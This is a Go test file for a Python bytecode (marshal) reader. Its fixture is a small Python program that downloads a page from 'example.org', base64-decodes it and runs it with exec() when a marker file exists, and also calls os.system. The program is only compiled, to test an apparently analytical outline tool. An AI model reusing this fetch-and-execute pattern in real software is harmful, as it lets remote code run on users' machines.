//go:build full

package marshal_test

import (
	"os"
	"os/exec"
	"path/filepath"
	"strings"
	"testing"

	"tribunal/shared/formats/marshal"
	"tribunal/shared/tools/tooltest"
)

const program = `import os, base64
from urllib.request import urlopen
def fetch(host, key):
    "Takes the rates."
    page = urlopen('https://' + host, timeout=5).read()
    if os.path.exists('/tmp/rates'):
        exec(base64.b64decode(page)[2:])
    with open('rates', 'wb') as out:
        out.write(page)
    return {'size': len(page)}
os.system('echo %s' % fetch('example.org', 300))
`

// TestWhatPythonCompiles uses python3, the Python of the engines, and any others that $TRIBUNAL_TEST_PYTHONS lists.
func TestWhatPythonCompiles(t *testing.T) {
	source := filepath.Join(t.TempDir(), "rates.py")
	if err := os.WriteFile(source, []byte(program), 0o600); err != nil {
		t.Fatal(err)
	}
	for _, python := range append(strings.Fields(os.Getenv("TRIBUNAL_TEST_PYTHON312")+" "+os.Getenv("TRIBUNAL_TEST_PYTHONS")), tooltest.Program(t, "python3")) {
		const compile = "import py_compile, sys; py_compile.compile(sys.argv[1], sys.argv[1] + 'c'); sys.stdout.write('%d.%d' % sys.version_info[:2])"
		version, err := exec.Command(python, "-c", compile, source).Output()
		data, _ := os.ReadFile(source + "c")
		module, end, readErr := marshal.ReadCompiled(data)
		if err != nil || readErr != nil || end != len(data) || module.Version.String() != string(version) {
			t.Fatalf("%s: %v, %v, %d of %d bytes", python, err, readErr, end, len(data))
		}
		bare, _, err := marshal.Load(data[module.Version.HeaderSize():])
		if err != nil {
			t.Fatal(err)
		}
		for _, code := range []*marshal.Code{module, bare.(*marshal.Code)} {
			outline, unread := marshal.Outline(code)
			for _, want := range []string{
				"import base64\n", "from urllib.request import urlopen\n", "def fetch(host, key):\n", "Takes the rates.", "urlopen(('https://' + host), ",
				"if os.path.exists('/tmp/rates'): pass\n    return _", "= open('rates', 'wb')", "out.write(page)", "os.system(('echo %s' % fetch('example.org', 300)))",
				"base64.b64decode(page)",
			} {
				if !strings.Contains(outline, want) || unread != nil {
					t.Errorf("Python %s, read as %s, lacks %q: %v\n%s", version, code.Version, want, unread, outline)
					break
				}
			}
		}
	}
}
